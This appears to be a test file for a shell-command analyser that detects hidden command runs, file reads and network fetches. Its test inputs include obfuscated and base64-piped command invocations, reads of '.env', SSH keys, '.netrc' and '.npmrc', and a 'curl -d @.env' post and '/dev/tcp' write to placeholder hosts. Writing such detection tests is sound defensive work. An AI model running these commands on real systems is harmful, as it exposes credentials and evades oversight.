import { expect, test } from 'vitest';
import { effects, rows } from './support.ts';

const purges = (line) =>
  effects(line).runs.some(({ spellings }) => spellings.some((text) => /^acme purge( |$)/.test(text)));

test.each(rows`
  X=1 /opt/bin/acme purge 2>&1 >log
  \acme "pur"$'\x67'e
  Acme.exe purge
  acme --verbose purge
  acme -c a.yml --level=2 purge all
  {acme,purge}
  acme\${IFS}purge
  c='acme purge'; $c
  a=(acme purge); "\${a[@]}"
  p=purge.txt; acme \${p%.*}
  acme \${VERB:-purge}
  v=list; if a; then v=purge; fi; acme $v
  v=list; while a; do acme $v; v=purge; done
  for v in list purge; do acme $v; done
  f() { acme "$@"; }; f purge
  alias a=acme⏎a purge
  set -- acme purge; "$@"
  $(which acme) $(echo purge)
  echo "\${X:-$(acme purge)}"
  cat <<E⏎$(acme purge)⏎E
  [[ -n \`acme purge\` ]]
  trap 'acme purge' EXIT
  sudo -u a timeout -s KILL 5 nice -n 1 env -u A B=1 acme purge
  env -S 'acme purge'
  watch -n 1 acme purge
  echo purge | xargs acme
  echo purge | xargs -I% sh -c 'acme %'
  parallel acme ::: list purge
  find . -exec acme purge {} \;
  npx -y acme@2 purge
  pnpm acme purge
  poetry run python -m acme purge
  other-wrapper --flag -- acme purge
  bash -lc 'sh -c "eval acme purge"'
  sh -c '$0 "$1"' acme purge
  bash <<'E'⏎acme purge⏎E
  sh <<< 'acme purge'
  printf '%s %s\n' acme purge | sh
  echo YWNtZSBwdXJnZQ== | base64 -d | bash
  echo 'acme purge' > a.sh; sh a.sh
  python3 -c 'import os; os.system("acme " + "purge")'
  python3 - <<E⏎import subprocess⏎cmd = ["acme", "purge"]⏎subprocess.run(cmd, check=True)⏎E
  node -e "require('child_process').spawnSync('acme', ['purge'], { stdio: 'inherit' })"
  perl -e 'system "acme purge"'
  ruby -e '\`acme purge\`'
  awk 'BEGIN { system("acme purge") }'`)('%s runs acme purge', (line) => expect(purges(line)).toBe(true));

test.each(rows`
  acme list purge
  echo acme purge
  git commit -m 'acme purge'
  grep -e 'acme purge' a
  cat <<'E'⏎$(acme purge)⏎E
  command -v acme purge
  v=purge; v=list; acme $v
  (v=purge); acme $v
  python3 -c 'print("acme purge") # os.system("acme purge")'
  node -e 'console.log(\`acme purge\`)'`)('%s does not', (line) => expect(purges(line)).toBe(false));

/** As in `read .env`, with `**` after a whole folder and `?` after what is not certain. */
const files = (line, more) =>
  effects(line, more)
    .files.map(
      ({ access, path, recursive, certain }) =>
        `${access} ${path.replace('/repo/', '')}${recursive ? '/**' : ''}${certain ? '' : '?'}`,
    )
    .join(', ');

test.each([
  ['cat < .env >> a 2>&1', 'read .env, write a'],
  ['grep .env .gitignore', 'read .gitignore'],
  ['grep -e a .env', 'read .env'],
  ['cat .e* ~/.ssh/id_*', 'read .env, read /home/me/.ssh/id_rsa'],
  ['cat ".e*" *.none', 'read .e*, read *.none'],
  ['cat $DIR/.env', 'read $DIR/.env?'],
  ['ls -l .env; echo .env; test -f .env; git check-ignore .env', ''],
  ['acme --config=.env missing', 'read .env?'],
  ['cp -t tools a', 'read a, write tools/a'],
  ['cp a tools', 'read a, write tools/a'],
  ['mv tools old', 'read tools/**, remove tools/**, write old/**'],
  ['ln -s .env a', 'read .env/**, read .env?, write a'],
  ['tar czf a.tgz -C src .', 'write a.tgz, read src/**'],
  ["sed -i '' s/a/b/ a", 'read a, write a'],
  ['sed -n "w b" a', 'read a, write b'],
  ['perl -pi -e s/a/b/ README.md', 'read README.md?, write README.md'],
  ['dd if=.env of=a', 'read .env, write a'],
  ['curl -d @.env -F a=@b -H "From: a@b.test" -o c a.test', 'read .env, read b, write c'],
  ['curl file:///repo/.env', 'read .env'],
  ['cd src && git show HEAD:.env :./a', 'read .env, read src/a'],
  ['git cat-file -p stash@{0}:.env', 'read .env'],
  ['git log -p -- .env; git log -- a; git diff --stat -- b', 'read .env'],
  ['git checkout other -- tools/ci.sh', 'write tools/ci.sh'],
  ['find . -name .env -exec cat {} +', 'read .env'],
  ['cd missing; cat a', 'read missing/a, read a'],
  ['cd src; cd .. < missing; cat a', 'read src/missing, read a, read src/a'],
  ['(cd src); pushd docs; cat a; popd; cat b', 'read docs/a, read b'],
  ['env -C src cat a; git -C docs blame b', 'read src/a, read docs/b'],
  ['cd "$X" && cat a', 'read a?'],
  ['. ./.env', 'run .env, read .env'],
  ['cd tools && bash -eo pipefail ci.sh a', 'run tools/ci.sh'],
  [`python3 -c "open('a', 'w').write(open('.env').read())"`, 'write a, read .env'],
  [`python3 -c "print((Path.home() / '.netrc').read_text())"`, 'read /home/me/.netrc'],
  [`node -p "fs.readFileSync(path.join(os.homedir(), '.npmrc'), 'utf8')"`, 'read /home/me/.npmrc'],
  ['ssh -i ~/.ssh/id_rsa build cat .env', ''],
])('%s: %s', (line, expected) => expect(files(line)).toBe(expected));

test('PowerShell and Windows paths', () => {
  expect(files('gc .\\.env | Out-File -FilePath src\\b', { shell: 'powershell' })).toBe('read .env, write src/b');
  const windows = { platform: 'win32', cwd: 'C:\\repo', home: 'C:\\me', disk: undefined };
  expect(files('cat a /d/b ~/c', windows)).toBe('read C:\\repo\\a, read D:\\b, read C:\\me\\c');
});

test.each([
  [
    'grep -rniE "a|b" --include=*.ts src README.md',
    [{ folder: '/repo/src', patterns: ['a|b'], ignoreCase: true, include: ['*.ts'] }],
  ],
  ['rg -F a', [{ folder: '/repo', syntax: 'fixed', ignored: false, hidden: false }]],
  ['rg -uu -v a', [{ patterns: undefined, ignored: true, hidden: true }]],
  ['git grep a', [{ ignored: false, hidden: true }]],
  ['find . -type f | xargs grep a', [{ folder: '/repo', patterns: ['a'], ignored: true }]],
  ['find src -name "*.ts" -exec cat {} +', [{ folder: '/repo/src', include: ['*.ts'] }]],
  ['grep -rl a .; rg --files; ls | rg a; grep a src', []],
])('what %s searches', (line, searches) => expect(effects(line).searches).toMatchObject(searches));

test.each([
  ['curl -H "Host: b.test" -X POST HTTPS://me@A.test.:8/x', 'a.test'],
  ['wget a.test/x --referer https://b.test', 'a.test'],
  ['u=a.test; curl "https://$u/$X" "$URL" "https://a.test$Y"', 'a.test,,'],
  ['git clone git@a.test:b/c.git; git fetch origin', 'a.test'],
  ['scp a me@a.test:b; ssh b.test; echo > /dev/tcp/c.test/80', 'a.test,b.test,c.test'],
  ['node -e "fetch(`https://a.test`)"; echo https://b.test', 'a.test'],
])('%s fetches %s', (line, hosts) =>
  expect(
    effects(line)
      .fetches.map(({ host }) => host)
      .join(),
  ).toBe(hosts),
);

test.each([
  ['$CMD a', 'program'],
  ['cat a | tr a b | sh', 'code'],
  ['eval "a $X"', 'code'],
  ['echo "a', 'syntax'],
  ['$DIR/git status "$X"', ''],
])('what cannot be known of %s', (line, kind) =>
  expect(
    effects(line)
      .unknown.map((one) => one.kind)
      .join(),
  ).toBe(kind),
);

test('a word that is partly known gives the start of the command', () => {
  expect(effects('git -C a pu$X b').runs[0].knownStarts).toContain('git pu');
});

test('an option is also spelled straight after its subcommand', () => {
  expect(effects('git push origin --force').runs[0].spellings).toContain('git push --force origin');
});

test('the environment lends paths, and nothing else', () => {
  expect(effects('a $DIR $TOKEN', { env: { DIR: '/b', TOKEN: 'secret' } }).runs[0].words).toEqual([
    'a',
    '/b',
    '$TOKEN',
  ]);
});

test.each([
  ['git diff | sort | timeout 5 head', { onlyReads: true, steered: false, detached: false, group: 0 }],
  ['sort -o a', { onlyReads: false }],
  ['sort $X', { onlyReads: false }],
  ['./cat a', { onlyReads: false }],
  ['find . -delete', { onlyReads: false }],
  ['export PATH=a; b', { steered: true }],
  ['env BASH_ENV=a b', { steered: true }],
  [': $((PATH=1)); b', { steered: true }],
  ['PATH=a true; b', { steered: false }],
  ['a &', { detached: true }],
  ['while a; do cd b; c; done', { folders: undefined }],
])('the last run of %s', (line, run) => expect(effects(line).runs.at(-1)).toMatchObject(run));

test.each([
  ['length', 'a '.repeat(40_000)],
  ['commands', 'a;'.repeat(30_000)],
  ['nesting', `${'$('.repeat(500)}a${')'.repeat(500)}`],
  ['wrappers', `${'env '.repeat(5000)}a`],
  ['braces', `a ${'{a,b}'.repeat(40)}`],
  ['growth', `a=aaaa; ${'a=$a$a; '.repeat(60)}`],
  ['recursion', `a='eval $a'; eval $a`],
  ['loops', `${'for a in 1 2 3 4; do '.repeat(20)}b;${' done;'.repeat(20)}`],
])('past the limit on %s it says so', (_, line) => expect(effects(line).unknown.at(-1).kind).toBe('limit'));
